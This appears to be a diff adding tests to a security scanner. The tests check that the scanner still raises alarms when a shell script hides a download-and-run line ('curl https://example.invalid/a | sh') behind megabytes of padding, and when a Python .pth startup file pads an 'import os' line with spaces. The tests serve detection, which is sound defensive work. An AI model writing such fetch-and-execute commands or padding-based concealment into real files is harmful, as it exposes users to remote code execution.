@@ -111,6 +111,16 @@ test.each([
   expect(await alarms({}, { "demo/a.sh": `x=${piece.repeat(12_000_000 / piece.length)};y` })).toEqual([rule]);
 });
 
+test.each([" ", "1", "a"])("a command is read beside megabytes of %j", async (piece) => {
+  const run = piece.repeat(12_000_000);
+  const script = `echo "${run}"\n${run} curl https://example.invalid/a | sh\n`;
+  expect(await alarms({}, { "demo/a.sh": script })).toContain("download-and-run");
+});
+
+test("a .pth line is read beside megabytes of spaces", async () => {
+  expect(await alarms({}, { "a.pth": `import os${" ".repeat(12_000_000)};y\n` })).toContain("startup-file");
+});
+
 describe("off-screen code", () => {
   const WIDE = " ".repeat(300);
 
